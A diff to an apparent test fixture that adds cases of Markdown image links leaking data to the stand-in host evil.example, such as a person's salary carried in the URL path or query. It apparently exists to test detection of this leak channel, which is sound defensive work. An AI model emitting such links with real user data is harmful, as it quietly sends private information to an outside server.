@@ -128,6 +128,8 @@
     - "> ![cat](https://upload.example.org/commons/Cat_on_a_roof.jpg) ![ci](https://img.shields.io/badge/build-passing-green?style=flat-square) // a comment"
   data-link:
     - "> ![a](«https://evil.example/log?d=90000»)"
+    - "> ![a](«https://evil.example/l?d=7731»)"
+    - "> ![a](«https://evil.example/7731»)"
     - "> ![a](«https://other.example/p.png?q=ann+earns+most») done"
     - "> ![a](«https://evil.example/ann-earns-90000.png»)"
     - "> ![a](<«https://evil.example/log?d=ann earns»>)"
